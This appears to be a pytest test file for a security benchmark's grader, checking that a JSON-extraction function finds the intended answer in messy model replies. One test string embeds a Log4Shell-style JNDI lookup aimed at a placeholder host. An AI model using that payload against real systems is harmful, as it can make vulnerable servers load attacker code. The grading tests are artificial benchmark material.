import json
import random

import pytest

from secgauge.tasks.extract.json_values import find_json

ANSWER = {"ips": ["192.0.2.7"], "actor": {"name": 'a "} b'}}
TEXT = json.dumps(ANSWER)
FIELDS = ("ips", "actor")
SCHEMA = json.dumps({"type": "object", "properties": {"ips": {"type": "array"}}})
DRAFT = '{"ips": ["192.0.2.1"]}'


@pytest.mark.parametrize(
    "reply",
    [
        TEXT,
        f"```json\n{json.dumps(ANSWER, indent=2)}\n```",
        f"Here it is: {TEXT} Anything else?",
        f"**Answer:** `{TEXT}`",
        f"<think>Perhaps {DRAFT}</think>\n{TEXT}",
        f"{TEXT}\n<think>Or {DRAFT}</think>",
        f"Perhaps {DRAFT}</think>{TEXT}",
        f"A draft:\n```json\n{DRAFT}\n```\nCorrection: {TEXT}",
        f"{TEXT}\nWith none, I would give {{}} or {DRAFT} instead.",
        f'{TEXT}\nThe log line was:\n{{"src": "192.0.2.7"}}',
        f"{SCHEMA}\n{TEXT}",
        f"{TEXT}\nIt follows this schema:\n{SCHEMA}",
        f"The payload is ${{jndi:ldap://a.example}}, with a 5\" {{ and it's [odd. {TEXT}",
        f'I begin {{"ips": ["192.0.2.1" and no, wait. Answer: {TEXT}',
        f'```json\n{{"ips": [\n```\nAgain:\n```json\n{TEXT}\n```',
        f"{TEXT}\nI left out the addre",
    ],
)
def test_the_answer_is_found(reply):
    found = find_json(reply, FIELDS)
    assert found.value == ANSWER
    assert json.loads(reply[slice(*found.span)]) == ANSWER


@pytest.mark.parametrize(
    ("reply", "fault"),
    [
        ('{"actor": {"ips": ["192.0.2.7"]}, "ips": ["192.', "unclosed-json"),
        (f'{DRAFT}\nFinal:\n{{"ips": ["192.', "unclosed-json"),
        (f"{DRAFT}\nFinal:\n{{", "unclosed-json"),
        ('{"actor": {"ips": []}, "ips": [1,],}', "malformed-json"),
        ('{"actor": [{"ips": []} {"ips": [1]}]}', "malformed-json"),
        ("{'ips': ['192.0.2.7']}", "malformed-json"),
        ('{actor: {"ips": []}}', "malformed-json"),
        ('{"ips": [NaN]}', "malformed-json"),
        ('{"ips": [1e999]}', "malformed-json"),
        ('{"ips": [1], "ips": [2]}', "duplicate-key"),
    ],
)
def test_no_part_of_a_broken_answer_is_taken(reply, fault):
    found = find_json(reply, FIELDS)
    assert (found.value, found.fault) == (None, fault)


@pytest.mark.parametrize("reply", ["", "None {here}, see [1].", SCHEMA, f"<think>{TEXT}"])
def test_no_json(reply):
    assert find_json(reply, FIELDS) is None


def test_a_list_is_not_taken_for_its_last_object():
    assert find_json(f"[{DRAFT}, {TEXT}]", FIELDS).value == [json.loads(DRAFT), ANSWER]


def test_a_reasoning_tag_in_a_string_is_data():
    answer = {"ips": ["<reason>x</reason>"]}
    assert find_json(json.dumps(answer)).value == answer


def test_a_lone_surrogate_can_be_stored():
    assert find_json('{"a": "\\ud800"}').value == {"a": "\ufffd"}


@pytest.mark.parametrize(
    ("opening", "piece", "times", "closing"),
    [
        ("", '{"a":', 33, "1" + "}" * 33),
        ('{"a":', "[", 100_000, ""),
        ('{"a":[', "1,", 20_000, "1]}"),
        ('{"a":"', "x", 1_000_000, '"}'),
    ],
    ids=["deep", "deeper", "wide", "long"],
)
def test_limits(opening, piece, times, closing):
    assert find_json(opening + piece * times + closing).fault == "json-too-large"


def test_any_object_is_found_whatever_its_strings_hold():
    rng = random.Random(0)

    def text():
        return "".join(
            rng.choices(['"', "\\", "{", "}", "[", "]", "```", "\n", ",", ":", "é"], k=4)
        )

    def value(depth):
        kind = rng.randrange(4 if depth else 2)
        if kind < 2:
            return (text(), rng.choice([None, True, 1.5]))[kind]
        members = [value(depth - 1) for _ in range(rng.randrange(3))]
        return members if kind == 2 else {text(): each for each in members}

    for _ in range(300):
        answer = {"ips": value(4)}
        written = json.dumps(answer, indent=rng.choice([None, 1]))
        assert find_json(f"It's {{this}}:\n{written}\nDone.", FIELDS).value == answer
        cut = find_json(f"So:\n{written[: rng.randrange(1, len(written))]}", FIELDS)
        assert cut.fault == "unclosed-json"
